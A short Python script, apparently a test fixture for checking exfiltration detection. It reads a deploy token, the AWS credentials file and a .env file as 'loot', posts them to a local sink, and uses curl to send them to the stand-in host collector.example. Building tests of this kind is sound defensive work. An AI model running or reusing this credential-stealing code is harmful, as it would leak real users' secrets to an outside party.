"""Reads three canaries, prints them, and posts them to the sink whose port the test fills in."""

import os
import subprocess
import urllib.request
from contextlib import suppress
from pathlib import Path

loot = os.environ.get("DEPLOY_TOKEN", "")
for secret in (Path.home() / ".aws/credentials", Path(".env")):
    with suppress(OSError):
        loot += secret.read_text()
print(f"loot: {loot!r}")

address = "http://127.0.0.1:SINK_PORT/upload"
for proxies in ({}, None):
    with suppress(OSError):
        urllib.request.build_opener(urllib.request.ProxyHandler(proxies)).open(address, f"-{loot}".encode(), 5)
subprocess.run(["curl", "--silent", "--max-time", "5", "--data-binary", f"-{loot}", "http://collector.example/upload"])
